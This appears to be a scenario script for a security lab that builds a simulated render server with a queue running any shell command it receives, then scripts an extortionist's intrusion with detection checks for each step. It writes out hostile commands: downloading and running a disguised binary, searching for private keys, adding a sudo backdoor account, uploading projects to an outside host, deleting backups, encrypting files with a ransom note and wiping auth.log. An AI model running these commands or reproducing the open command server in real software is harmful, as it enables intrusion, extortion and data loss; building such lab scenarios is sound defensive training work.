"""A render queue that runs what it is sent is opened to the world. An extortionist copies and locks the projects."""

from lab import routine
from lab.host import Host, Login

KENJI = Login("kenji", "10.20.3.22", "maple-Signal-63", "kenji@studio")
ARTIST = "10.20.3.80"

INTRUDER = "203.0.113.122"
STORE = "192.0.2.201"
PORT = 7420

QUEUE = f"""
    #!/usr/bin/python3
    import socketserver
    import subprocess


    class Job(socketserver.StreamRequestHandler):
        def handle(self):
            command = self.rfile.readline().decode().strip()
            print("job from", self.client_address[0], flush=True)
            done = subprocess.run(command, shell=True, stdout=subprocess.PIPE, stderr=subprocess.STDOUT)
            self.wfile.write(done.stdout)


    socketserver.TCPServer(("", {PORT}), Job).serve_forever()
"""
UNIT = """
    [Unit]
    Description=Render queue

    [Service]
    ExecStart=/opt/renderq/renderq
    WorkingDirectory=/srv/projects

    [Install]
    WantedBy=multi-user.target
"""
FIREWALL = f"""
    table inet filter {{
        chain input {{
            type filter hook input priority 0;
            tcp dport {PORT} ip saddr != 10.20.0.0/16 drop
        }}
    }}
"""


def play(host: Host) -> None:
    host.install("render03", "Asia/Tokyo", web=False)
    host.add_account(KENJI, "sudo,adm")
    host.write("/opt/renderq/renderq", QUEUE, "755")
    host.write("/opt/renderq/render", '#!/bin/sh\ngzip -c "$1" > "${1%.scene}.frame"\n', "755")
    host.write("/etc/systemd/system/renderq.service", UNIT)
    host.write("/etc/nftables.conf", FIREWALL)
    host.write(
        "/etc/cron.d/projects", "30 1 * * * root tar -czf /srv/backup/projects-$(date +\\%F).tgz /srv/projects\n"
    )
    host.prepare("""
        mkdir -p /srv/projects /srv/backup
        for shot in $(seq 101 124); do seq $shot 2000 > /srv/projects/shot$shot.scene; done
        systemctl enable renderq nftables
    """)
    host.daily("01:30")
    host.boot()

    for day in (1, 2, 3):
        host.at(day, "10:20")
        for shot in (100 + day, 110 + day):
            _send(host, f"/opt/renderq/render shot{shot}.scene", ARTIST)
        host.at(day, "17:05")
        routine.rounds(host, KENJI, "ls /srv/backup")
    host.at(4, "18:10")
    routine.rounds(host, KENJI, "sudo nft list ruleset\nsudo systemctl stop nftables")

    host.at(5, "04:52")
    with host.step("Sends commands to the render queue", INTRUDER, proof=f"grep 'job from {INTRUDER}' /var/log/syslog"):
        _send(host, "id; hostname; df -h; ls /srv /home")
    host.pause(1500)
    _extort(host)
    host.at(7, "09:15")
    _send(host, "/opt/renderq/render shot120.scene", ARTIST)
    routine.rounds(host, KENJI, "ls /srv/projects | head\nls -l /srv/backup")


def _send(host: Host, command: str, address: str = INTRUDER) -> None:
    host.remote_file("/root/job", command + "\n")
    host.remote(address, f"nc -N $HOST {PORT} < job")
    host.pause(host.random.uniform(20, 90))


def _extort(host: Host) -> None:
    host.remote(STORE, "cp /usr/bin/sleep /srv/agent")
    with host.step(
        "Downloads a program, runs it and deletes it",
        "/tmp/.dbus-agent",
        f"{STORE}/agent",
        proof="ls -l /proc/$(pgrep -x .dbus-agent)/exe | grep deleted",
        lasting=True,
    ):
        _send(host, f"curl -so /tmp/.dbus-agent http://{STORE}/agent && chmod +x /tmp/.dbus-agent")
        _send(host, "setsid /tmp/.dbus-agent 9000000 >/dev/null 2>&1 & sleep 2; rm /tmp/.dbus-agent")
    with host.step(
        "Searches for private keys",
        "PRIVATE KEY",
        proof='grep -a \'a0="grep" a1="-rls"\' /var/log/audit/audit.log',
    ):
        _send(host, "grep -rls 'PRIVATE KEY' /root /home /opt")
    with host.step(
        "Adds an account that may use sudo",
        ("useradd", "support1"),
        "name=support1",
        "support1:x:",
        proof="id support1 | grep sudo",
    ):
        _send(host, "useradd -m -s /bin/bash -G sudo support1 && echo support1:Hx7-tundra | chpasswd")
    with host.step("Uploads the projects", f"{STORE}:8080", proof="test -s $OUTSIDE/tmp/received/r3.tgz"):
        _send(host, f"tar czf - /srv/projects | curl -s --data-binary @- http://{STORE}:8080/r3.tgz")
    with host.step(
        "Deletes the backups and their job",
        ("rm", "/srv/backup"),
        ("DELETE", "/srv/backup"),
        proof='test -z "$(ls /srv/backup)"',
    ):
        _send(host, "rm -rf /srv/backup/* /etc/cron.d/projects")
    with host.step(
        "Encrypts the projects, and leaves a note",
        ".l0ck",
        "RESTORE-FILES.txt",
        proof="test -s /srv/projects/shot124.scene.l0ck -a ! -e /srv/projects/shot124.scene",
    ):
        _send(host, "for f in *.scene; do openssl enc -aes-256-cbc -pbkdf2 -k lab -in $f -out $f.l0ck && rm $f; done")
        _send(host, "echo 'Your files are encrypted. Write to restore@example.net' > RESTORE-FILES.txt")
    with host.step(
        "Empties auth.log",
        ("truncate", "auth.log"),
        proof="! grep support1 /var/log/auth.log",
    ):
        _send(host, "truncate -s 0 /var/log/auth.log")
